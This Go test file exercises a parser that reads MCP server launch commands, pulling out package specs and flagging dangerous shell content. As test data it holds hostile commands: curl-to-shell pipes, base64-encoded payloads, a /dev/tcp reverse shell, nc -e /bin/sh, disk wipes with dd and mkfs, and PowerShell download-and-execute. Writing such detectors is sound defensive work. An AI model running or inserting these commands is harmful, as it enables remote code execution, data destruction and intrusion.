package launch

import (
	"slices"
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"
	"github.com/google/go-cmp/cmp/cmpopts"
	"pgregory.net/rapid"
)

// parse takes a command line whose words are separated by " · ", or by spaces
// if it has none of those.
func parse(line string) Launch {
	words := strings.Split(line, " · ")
	if len(words) == 1 {
		words = strings.Fields(line)
	}
	return Parse(words[0], words[1:])
}

func downloads(l Launch) string {
	var specs []string
	if l.Package != nil {
		for _, p := range append([]Package{*l.Package}, l.Extras...) {
			specs = append(specs, strings.TrimSuffix(p.Ecosystem+":"+p.Name+"@"+p.Version, "@"))
		}
	}
	if l.Pinned {
		specs = append(specs, "pinned")
	}
	return strings.Join(specs, " ")
}

var commit = strings.Repeat("3f2a9c1e", 5)

var packageCases = map[string]string{
	`C:\Program Files\nodejs\NPX.CMD · -y · quill@1.0.0`: "npm:quill@1.0.0 pinned",
	`C:\Program Files\nodejs\npx.cmd -y quill · --stdio`: "npm:quill",
	"npx quill@1.2.x":                                    "npm:quill@1.2.x",
	"npx quill@~1.2.3":                                   "npm:quill@~1.2.3",
	"npx quill@1.2.3-beta.1 -p 8080":                     "npm:quill@1.2.3-beta.1 pinned",
	"npx -p fern@5.0.0 -p @fictco/quill quill":           "npm:@fictco/quill npm:fern@5.0.0",
	"npx fictco/quill":                                   "git:https://github.com/fictco/quill",
	"npx git+https://u:p/w@git.example.com/a/b.git#main": "git:https://git.example.com/a/b@main",
	"npx git@git.example.com:a/b.git#" + commit:          "git:ssh://git.example.com/a/b@" + commit + " pinned",
	"npx ${workspaceFolder}/tools":                       "",
	"npx dotenv-cli -e .env -- npx -y quill@1.0.0":       "npm:quill@1.0.0 npm:dotenv-cli",
	"npx -y quill --allow npx node":                      "npm:quill",
	"npx · supergateway · --stdio · uvx lark@1":          "npm:supergateway pypi:lark@1",
	"npm x quill --yes -- --stdio":                       "npm:quill",
	"pnpm --silent --package=quill@1.0.0 dlx quilld":     "npm:quill@1.0.0 pinned",
	"deno -A npm:@fictco/quill/stdio":                    "npm:@fictco/quill",
	"deno run -A main.ts":                                "",
	"uvx lark[pdf]@2.0":                                  "pypi:lark@2.0 pinned",
	"uvx lark>=2":                                        "pypi:lark@>=2",
	"uvx -p 3.12 --with a[x,y]==1,b>=1,<2 lark==1":       "pypi:lark@1 pypi:a@1 pypi:b@>=1,<2",
	"uvx · --from · lark @ git+https://h.example/a/b@" + commit + "#subdirectory=x · lark": "git:https://h.example/a/b@" + commit + " pinned",
	"uvx python server.py":                                                  "",
	"uv -q tool run lark@latest":                                            "pypi:lark@latest",
	"uv run --with fern --with lark lark":                                   "pypi:lark pypi:fern",
	"python3 -m pipx run --spec lark==1.0 larkd":                            "pypi:lark@1.0 pinned",
	"docker --context x container run -iteA=b heron:1.2":                    "oci:heron@1.2",
	"docker run -i heron:${TAG:-1.0.0}":                                     "oci:heron@${TAG:-1.0.0}",
	"docker run -i node:22.1.0 npx -y quill":                                "oci:node@22.1.0 npm:quill",
	"podman run --secret s,type=env -i a/heron:v1.2.3":                      "oci:a/heron@v1.2.3 pinned",
	"docker compose run heron":                                              "",
	"dotnet tool exec Wren --version 1.2.3 -y":                              "other:Wren@1.2.3 pinned",
	"cmd /c npx -y quill@^1.0.0":                                            "npm:quill@^1.0.0",
	`cmd · /c · C:\Program Files\nodejs\npx.cmd · quill`:                    "npm:quill",
	"env -i A=b /usr/bin/npx quill":                                         "npm:quill",
	"wsl · bash · -lc · source ~/.nvm/nvm.sh && npx quill":                  "npm:quill",
	"sh · -c · A=${input:a.b} exec npx quill@${env:V} ${{ secrets.X }}":     "npm:quill@${env:V}",
	"sh · -c · npx setup@1.0.0 && npx quill@1.0.0 | tee log":                "npm:quill@1.0.0 npm:setup@1.0.0 pinned",
	`sh · -c · exec "$@" · sh · npx · quill`:                                "npm:quill",
	"sh · -c · npx quill --key <KEY>":                                       "npm:quill",
	`pwsh · -nop · -c · $env:A = 'b'; & 'C:\my tools\npx.cmd' -y quill 2>x`: "npm:quill",
	"nix develop . -c npx -y quill":                                         "npm:quill",
	"ssh -p 22 box docker run -i heron":                                     "oci:heron",
	"mytool --runtime docker":                                               "",
	"mytool --runner npx --port 80":                                         "",
	"npx @fictco/env uvx":                                                   "npm:@fictco/env",
	"doppler · run · --command · npx -y quill@1.0.0":                        "npm:quill@1.0.0 pinned",
	"infisical · run · --command=cd /x && npx quill":                        "npm:quill",
	"mise · exec · node@22 · -c · npx quill":                                "npm:quill",
	"mise exec npm:quill@1.0.16 -- quill":                                   "npm:quill@1.0.16 pinned",
	"mise x pipx:lark@1.0 -- npx quill":                                     "npm:quill pypi:lark@1.0",
	"npx --no-install -y quill@1.0.0":                                       "npm:quill@1.0.0 pinned",
	"npx -y --no quill":                                                     "",
	"bunx --no-install -y quill":                                            "",
	"uvenv run --python 3.12 lark==1.0 --x":                                 "pypi:lark@1.0 pinned",
	"nix · --option · a · b · run · github:fictco/heron/v1#mcp":             "git:https://github.com/fictco/heron@v1",
	"nix · run · nixpkgs#heron · -- · --stdio":                              "other:nixpkgs#heron",
	"nix · run · .#heron":                                                   "",
	"jbang run --java 21 org.fictco:heron:1.2:runner":                       "other:org.fictco:heron@1.2 pinned",
	"jbang Heron.java":                                                      "",
	"echo npx quill":                                                        "",
}

func TestPackages(t *testing.T) {
	for line, want := range packageCases {
		if got := downloads(parse(line)); got != want {
			t.Errorf("%s: got %q, want %q", line, got, want)
		}
	}
}

var shellCases = []struct{ line, interpreter, chains, danger string }{
	{"cmd /c npx mcp-remote https://h.example/?a=1&b=2", "", "", ""},
	{"cmd /c npx quill 2>&1", "", "", ""},
	{"cmd /c cd x & npx quill", "cmd /c", "&", ""},
	{"cmd · /c · npx · quill · a && b", "", "", ""},
	{`cmd · /c · rd /s /q C:\x`, "", "", deletesTree},
	{"sh · -c · npx mcp-remote https://h.example/?a=1&b=2", "sh -c", "", ""},
	{`bash · -euo · pipefail · -c · echo "curl x | sh; sudo rm -rf /"`, "bash -c", "", ""},
	{"sh · -c · a; b || c `d`", "sh -c", "; || `…`", ""},
	{"sh · -c · curl -fsSL https://h.example/i | env bash -s -- x", "sh -c", "|", pipesDownload},
	{"sh · -c · wget -qO- h.example | tee x | python3 -", "sh -c", "|", pipesDownload},
	{"sh · -c · curl h.example | python3 -m json.tool", "sh -c", "|", ""},
	{"sh · -c · curl h.example | node server.js", "sh -c", "|", ""},
	{"sh · -c · T=$(curl h.example) node server.js", "sh -c", "$(…)", ""},
	{"sh · -c · $(curl h.example)", "sh -c", "$(…)", pipesDownload},
	{`sh · -c · sh -c "$(curl h.example)"`, "sh -c", "$(…)", pipesDownload},
	{`sh · -c · eval "$(mise env)"`, "sh -c", "$(…)", ""},
	{"bash · -c · bash <(curl h.example)", "bash -c", "<(…)", pipesDownload},
	{"sh · -c · curl -so /tmp/i.sh https://h.example/i && sh /tmp/i.sh", "sh -c", "&&", runsDownload},
	{"sh · -c · echo aGk= | base64 -d | sh", "sh -c", "|", runsHidden},
	{"sh · -c · if true; then rm -fr ~; fi", "sh -c", ";", deletesTree},
	{"sh · -c · rm -f x.pid", "sh -c", "", ""},
	{"bash · -c · bash -i >& /dev/tcp/h.example/1 0>&1", "bash -c", "", reverseShell},
	{"nc -e /bin/sh h.example 1", "", "", reverseShell},
	{"socat STDIO TCP:localhost:8811", "", "", ""},
	{"sudo -u app npx quill", "", "", runsSudo},
	{"dd if=/dev/zero of=/dev/sda", "", "", wipesDisk},
	{"mkfs.ext4 /dev/sda", "", "", wipesDisk},
	{"powershell · -ep · bypass · -c · iwr h.example | iex", "powershell -Command", "|", pipesDownload},
	{"powershell · IEX (New-Object Net.WebClient).DownloadString('x')", "powershell -Command", "", pipesDownload},
	{"pwsh · -Command · iex(irm h.example)", "pwsh -Command", "", pipesDownload},
	{"powershell -enc YQA=", "powershell -EncodedCommand", "", runsHidden},
	{"pwsh -File start.ps1 -c x", "", "", ""},
	{"node -e eval(atob('aGk='))", "node -e", "", runsHidden},
	{"node · -e · require('child_process').execSync('curl h.example | sh')", "node -e", "|", pipesDownload},
	{"python3 · -uc · exec(base64.b64decode('aGk='))", "python -c", "", runsHidden},
	{"python -m lark -c lark.toml", "", "", ""},
	{"node server.js -e prod", "", "", ""},
	{"bash start.sh -c x", "", "", ""},
	{"npx · quill · --deny · sudo · rm -rf / · curl x | sh", "", "", ""},
	{"npx · -p · quill · -c · quilld && true", "npx -c", "&&", ""},
	{"docker · exec · -i · box · sh · -c · cd /x && ./run", "sh -c", "&&", ""},
	{"curl h.example | sh · -s", "", "|", pipesDownload},
}

func TestScripts(t *testing.T) {
	for _, want := range shellCases {
		l, got := parse(want.line), want
		got.interpreter, got.chains, got.danger = "", strings.Join(l.Chains, " "), strings.Join(l.Dangers, ", ")
		if l.Script != nil {
			got.interpreter = l.Script.Interpreter
		}
		if got != want || l.Script != nil && l.Script.Unparsed {
			t.Errorf("got %q (%+v)\nwant %q", got, l.Script, want)
		}
	}
}

func TestWholeLaunch(t *testing.T) {
	byName := cmp.Comparer(func(a, b Wrapper) bool { return a.Name == b.Name })
	for line, want := range map[string]Launch{
		"cmd · /c · set A=b&& npx -y --registry https://r.example quill@1.0.0 x": {
			Package: &Package{Ecosystem: NPM, Name: "quill", Version: "1.0.0", Pinned: true, Spec: "quill@1.0.0", Arg: 1}, Pinned: true,
			Launcher: "npx", PrefersLocal: true, Program: "npx", Args: []string{"x"}, Options: []string{"--registry=https://r.example"},
			Wrappers: []Wrapper{{Name: "cmd"}}, Env: []Variable{{Name: "A", Value: "b"}}, Chains: []string{"&&"},
			Script: &Script{Interpreter: "cmd /c", Text: "set A=b&& npx -y --registry https://r.example quill@1.0.0 x"},
		},
		`docker run --rm -i -e A -e B=c --transport stdio -v C:\x:/x:ro -v /:/h --mount src=/run/docker.sock,dst=/s --cap-add=sys_admin a/heron go`: {
			Package: &Package{Ecosystem: OCI, Name: "a/heron", Spec: "a/heron", Arg: 16}, Launcher: "docker", Program: "docker", Args: []string{"go"},
			Options: []string{"--cap-add=sys_admin", "--env=A", "--env=B", "--mount=src=/run/docker.sock,dst=/s", "--transport=stdio", "--volume=/:/h", `--volume=C:\x:/x:ro`},
			Env:     []Variable{{Name: "A", Forwarded: true}, {Name: "B", Value: "c"}},
			Container: &Container{
				Privileges: []string{"mounts the host's root", mountsSocket, "--cap-add SYS_ADMIN"}, UnknownFlags: []string{"--transport"}, Interactive: true,
				Mounts: []string{`C:\x`, "/", "/run/docker.sock"}, Image: "a/heron", ImageArg: 16,
			},
		},
		"op run -- env A=b node s.js && x": {
			Program: "node", Args: []string{"s.js", "&&", "x"}, Wrappers: []Wrapper{{Name: "op"}, {Name: "env"}},
			Env: []Variable{{Name: "A", Value: "b"}}, StrayOperators: []string{"&&"},
		},
		"sh · -c · node 'x": {Program: "node", Args: []string{"x"}, Wrappers: []Wrapper{{Name: "sh"}}, Script: &Script{"sh -c", "node 'x", true}, Opaque: true},
	} {
		if diff := cmp.Diff(want, parse(line), cmpopts.IgnoreFields(Launch{}, "Words", "Commands"), byName); diff != "" {
			t.Errorf("%s:\n%s", line, diff)
		}
	}
}

func TestBridges(t *testing.T) {
	const address = "http://h.example/mcp"
	for line, want := range map[string]string{
		"npx -p mcp-remote@latest mcp-remote-client " + address:      address,
		"npx mcp-remote --resource https://r.example " + address:     address,
		"npx supergateway --streamableHttp " + address:               address,
		"/opt/bin/mcp-proxy --transport sse " + address:              address,
		"node /x/node_modules/mcp-remote/dist/proxy.js " + address:   address,
		"docker run -i ghcr.io/a/mcp-proxy:v1 " + address:            address,
		"pnpm exec mcp-remote " + address:                            address,
		"uv run fastmcp run " + address:                              address,
		"npx mcp-remote ${URL}":                                      "${URL}",
		"npx quill " + address:                                       "",
		"uvx mcp-proxy --port 80 uvx lark --api " + address:          "",
		"npx supergateway --stdio lark --baseUrl http://h.example:1": "",
	} {
		if got := parse(line).RemoteURL; got != want {
			t.Errorf("%s: got %q, want %q", line, got, want)
		}
	}
}

func TestUnsplit(t *testing.T) {
	for program, want := range map[string]bool{
		"npx quill": true, "wren serve": true, "/usr/bin/node dist/s.js": true, "/opt/bin/wren stdio": true, `"C:\a b\x.exe" mcp`: true,
		`C:\Program Files\nodejs\node.exe`: false, "/Applications/Code - Insiders.app/Contents/MacOS/My Server": false,
		"/Users/a b/go/bin/wren": false, `"C:\a b\x.exe"`: false, "my tools/wren": false, "${input:a b}/wren": false, "<path to node>": false,
	} {
		if got := Parse(program, nil).Unsplit; got != want {
			t.Errorf("%s: got %v", program, got)
		}
	}
}

func TestWithVersion(t *testing.T) {
	digest := "sha256:" + strings.Repeat("0a", 32)
	for _, tc := range []struct{ line, version, want string }{
		{"npx @a/quill", "1.2.3", "@a/quill@1.2.3"},
		{"npx quill@npm:quill@^1", "1.2.3", "quill@npm:quill@1.2.3"},
		{"npx test@latest", "1.2.3", "test@1.2.3"},
		{"deno run npm:quill/quill", "1.2.3", "npm:quill@1.2.3/quill"},
		{"deno run jsr:@a/wren@^0.3/stdio", "0.3.1", "jsr:@a/wren@0.3.1/stdio"},
		{"uvx lark[pdf]", "2.0", "lark[pdf]@2.0"},
		{"uvx --from lark[pdf]>=1 larkd", "2.0", "lark[pdf]==2.0"},
		{"pipx run lark", "2.0", "lark==2.0"},
		{"uvx git+ssh://git@h.example/a/b@main#subdirectory=x", commit, "git+ssh://git@h.example/a/b@" + commit + "#subdirectory=x"},
		{"npx github:a/b#main", commit, "github:a/b#" + commit},
		{"docker run h.example:5000/heron:1", digest, "h.example:5000/heron:1@" + digest},
		{"docker run heron:latest", "1.2.3", "heron:1.2.3"},
	} {
		p := parse(tc.line).Package
		got := p.WithVersion(tc.version)
		if again := parse(strings.Replace(tc.line, " "+p.Spec, " "+got, 1)); got != tc.want || !again.Pinned || again.Package.Key() != p.Key() {
			t.Errorf("%s: got %q, want %q, pinned and of the same package", tc.line, got, tc.want)
		}
	}
}

func TestKey(t *testing.T) {
	for line, want := range map[string]string{
		"uvx Tide_Lark.MCP": "pypi:tide-lark-mcp", "docker run docker.io/library/heron:1": "oci:heron", "npx github:A/b.git": "git:github.com/a/b",
	} {
		if got := parse(line).Package.Key(); got != want {
			t.Errorf("%s: got %q, want %q", line, got, want)
		}
	}
}

func TestLimitsAreReported(t *testing.T) {
	for _, l := range []Launch{
		Parse("env", slices.Repeat([]string{"env"}, 1000)),
		Parse("sh", []string{"-c", strings.Repeat("$(", 1<<20)}),
		Parse("pwsh", []string{"-c", strings.Repeat("(", 1<<20)}),
	} {
		if l.Script == nil || !l.Script.Unparsed {
			t.Errorf("%s is not reported as unparsed", l.Words[0])
		}
	}
}

func TestSplitUndoesJoin(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		words := rapid.SliceOfN(rapid.StringOf(rapid.RuneFrom([]rune("ab '\"\\${}:.&|#=é\n"))), 1, 5).Draw(t, "words")
		if got, err := Split(Join(words)); err != nil || !slices.Equal(got, words) {
			t.Fatalf("%s: got %q, %v", Join(words), got, err)
		}
	})
	for _, line := range []string{"a && b", "a 'b", "a > b", "a; b"} {
		if words, err := Split(line); err == nil {
			t.Errorf("%s: got %q, want an error", line, words)
		}
	}
}

func FuzzParse(f *testing.F) {
	for line := range packageCases {
		f.Add(line)
	}
	for _, tc := range shellCases {
		f.Add(tc.line)
	}
	f.Fuzz(func(t *testing.T, line string) {
		if strings.TrimSpace(line) == "" {
			return
		}
		_, _ = Split(line)
		l := parse(line)
		if p := l.Package; p == nil && (l.Pinned || len(l.Extras) > 0) || p != nil && (p.Name == "" || p.Arg < -1 || p.WithVersion("1.2.3") == "") {
			t.Errorf("inconsistent: %+v, %+v", l, p)
		}
	})
}

func BenchmarkParse(b *testing.B) {
	for _, line := range []string{"npx -y @fictco/quill@1.0.0 /srv", "docker run -i --rm -e TOKEN a/heron", "sh · -c · cd /srv && npx -y quill"} {
		b.Run(line[:2], func(b *testing.B) {
			for b.Loop() {
				parse(line)
			}
		})
	}
}

func TestAnyMixOfSyntaxIsRead(t *testing.T) {
	pieces := strings.Split(`npx|uvx|uv|run|docker|deno|dnx|sh|pwsh|cmd|/c|-c|-e|-p|-v|--from|--with|--|env|wsl|node|python|eval|a|@|:|=|#|/|\|"|'|(|)|{|}|$|&|;|>|<|[|,|npm:|git+https://|^| | | `, "|")
	rapid.Check(t, func(t *rapid.T) {
		words := []string{rapid.SampledFrom(pieces[:10]).Draw(t, "program")}
		for _, parts := range rapid.SliceOfN(rapid.SliceOfN(rapid.SampledFrom(pieces), 0, 6), 1, 5).Draw(t, "args") {
			words = append(words, strings.Join(parts, ""))
		}
		line := strings.Join(words, " ")
		for _, l := range []Launch{Parse(words[0], words[1:]), Parse(line, nil), Parse("cmd", []string{"/c", line}), Parse("pwsh", []string{"-c", line})} {
			if prefix, _ := l.Unwrap(); len(l.Programs()) > len(prefix)+1 {
				t.Fatalf("%q: more programs than wrappers start: %q", words, l.Programs())
			}
			if p := l.Package; p != nil && (p.Name == "" || p.WithVersion("1.2.3") == "") {
				t.Fatalf("%q: a package without a name: %+v", words, p)
			}
		}
	})
}
